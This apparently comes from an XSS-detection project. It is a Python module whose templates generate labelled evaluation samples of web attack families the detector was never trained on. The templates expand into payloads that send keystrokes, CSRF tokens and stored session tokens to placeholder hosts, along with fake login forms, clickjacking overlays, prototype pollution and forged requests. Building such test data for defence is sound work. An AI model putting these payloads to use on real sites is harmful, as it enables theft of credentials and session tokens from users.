"""Families of attack that the bundled model has never been taught, and misses.

They serve only experiments and the demo, and never teach a model that ships.
"""

import re
import string
from collections.abc import Callable
from random import Random

from xssguard.learn.data.splits import fold
from xssguard.records.rows import Row

# `«a|b»` is a choice, and `~name~` a filler. Members differ in wording, order, hosts and names.
FAMILIES = {
    "style-theft": (
        "<style«|| type=text/css| media=all»>«|form |body |#~word~ »«input|input|meta|*»"
        "[name=«csrf|token|_token|authenticity_token|~word~»][«value|value|content»"
        "«^|^|$|*»=~q~~junk~~q~]«| ~ *| + div»~s~{~s~"
        "«background|background-image|list-style-image|border-image»:~s~url(~url~)«|;»}</style>"
    ),
    "prototype-pollution": (
        '{«|"~word~":~number~,|"~word~":"~word~",»"__proto__":~s~{"«src|url|transport_url'
        '|srcdoc|template|baseURL|sourceURL|href|~word~»":~s~«"~url~"|["~url~"]|"~url~.js"»'
        '«|,"~word~":true»}}'
    ),
    "key-logger": (
        "«document|window|document.body».addEventListener(~j~«keydown|keyup|keypress|input»~j~"
        ",~s~«e=>|(e) => |function(e)»{«navigator.sendBeacon(~j~~url~~j~,~s~e.key)"
        "|navigator.sendBeacon(~j~~url~?k=~j~+e.«key|code|target.value»)"
        "|fetch(~j~~url~?~word~=~j~+e.«key|code|target.value»+document.title)»}«|,true»)«|;»"
    ),
    "false-login": (
        "<form «action=~q~~url~~q~ method=post|method=~q~POST~q~ action=~q~~url~~q~"
        "|id=~word~ action=~q~~url~~q~»>«||Session expired. |Sign in again: |<p>Log in</p>»"
        "«|<input name=«user|email|login»>»<input «type=~q~password~q~ name=~word~"
        "|name=~word~ type=~q~password~q~»>«<button>Go</button>|<input type=submit>|»</form>"
    ),
    "overlay": (
        "«||~word~»~j~ «|class=~j~~word~~j~ »style=~j~«position:~s~fixed;top:0;left:0"
        "|top:0;left:0;position:fixed|position:~s~absolute;inset:0|position:fixed;inset:0»;"
        "«width:100%;height:100%|height:100vh;width:100vw|width:~number~px;height:~number~px»"
        "«|;z-index:~number~|;opacity:0;z-index:9999|;background:url(~url~)»"
    ),
    "forged-click": (
        "«||~word~»~j~ «data-remote=~j~true~j~ data-method=~j~~verb~~j~"
        "|data-method=~j~~verb~~j~|data-turbo-method=~j~~verb~~j~ rel=~j~nofollow~j~» "
        "«|data-params=~j~~word~=~number~~j~ »href=~j~/«account|admin|users|api»/~word~"
    ),
    "template-action": (
        "{{~s~«$http|$root.$http|$root.api|$parent.$http».«post|put|patch»(~j~~url~~j~,~s~"
        "«user.token|$root.user|$store.state.auth|session.~word~|$data»)~s~}}"
    ),
    "frame-message": (
        "«parent|top|opener|window.opener».postMessage(«sessionStorage|localStorage»"
        "«.getItem(~j~«jwt|token|auth|~word~»~j~)|.«jwt|token|~word~»»,~s~"
        "~j~«*|*|~url~»~j~)«|;»"
    ),
    "referrer-leak": (
        "<meta «name=~q~referrer~q~ content=~q~«unsafe-url|always|no-referrer-when-downgrade»~q~"
        "|content=~q~«unsafe-url|always»~q~ name=~q~referrer~q~»«|/»>«|~word~»"
        "<«img src|link rel=prefetch href|video poster»=~q~~url~~q~«| hidden| width=1»>"
    ),
    "form-hijack": (
        "<«button|input type=submit» «form=~q~~word~~q~ formaction=~q~~url~~q~"
        "|formaction=~q~~url~~q~ form=~q~~word~~q~|formaction=~q~~url~~q~»"
        "«| formmethod=«get|post»| formnovalidate| formtarget=_blank»>«|Save|Continue|~word~»"
    ),
    "request-attribute": (
        "«||~word~»~j~ «hx|data-hx»-«post|delete|put|patch»=~j~/«account|admin|users|api»/~word~"
        "~j~ hx-trigger=~j~«load|revealed|intersect|every ~number~ms»«|~j~ hx-swap=~j~none"
        "|~j~ hx-include=~j~[name=~word~]»"
    ),
}
_WORDS = (
    "alpha basket cargo delta ember field grove harbour index jacket kernel ledger meadow nickel "
    "orbit parcel quartz ribbon signal timber update violet window yellow zephyr item user data"
)
_RESERVED = ("example", "test", "invalid", "example.com", "example.net", "example.org")
_AROUND = ("{}", "{}", "{}", "{} ", "Nice post! {}", "test {}", "{} thanks", "~word~ {}")
_INNERMOST_CHOICE = re.compile("«([^«»]*)»")
_FILLER = re.compile(r"~([a-z]+)~")


def members(family: str, count: int, seed: int) -> list[Row]:
    """No two are near-copies, so any two slices of them are unseen to each other."""
    rng, found = Random(f"{family} {seed}"), dict[str, str]()
    while len(found) < count:
        text = _expand(rng.choice(_AROUND).format(FAMILIES[family]), rng)
        found.setdefault(fold(text), text)
    return [Row(label=1, text=text, source=family) for text in found.values()]


def _expand(text: str, rng: Random) -> str:
    while choice := _INNERMOST_CHOICE.search(text):
        text = text[: choice.start()] + rng.choice(choice[1].split("|")) + text[choice.end() :]
    words, script_quote = _WORDS.split(), rng.choice("\"'")
    markup_quote = rng.choice(('"', "'", ""))

    def junk() -> str:
        return "".join(rng.choices(string.ascii_lowercase + string.digits, k=rng.randint(1, 6)))

    def url() -> str:
        host = f"{junk()}.{rng.choice((junk(), rng.choice(words)))}.{rng.choice(_RESERVED)}"
        return f"{rng.choice(('//', 'https://', 'http://'))}{host}/{junk()}"

    fillers: dict[str, Callable[[], str]] = {
        "word": lambda: rng.choice(words),
        "junk": junk,
        "url": url,
        "number": lambda: str(rng.randint(1, 9999)),
        "verb": lambda: rng.choice(("delete", "post", "put", "patch")),
        "s": lambda: rng.choice(("", " ")),
        "q": lambda: markup_quote,
        "j": lambda: script_quote,
    }
    return _FILLER.sub(lambda found: fillers[found[1]](), text)
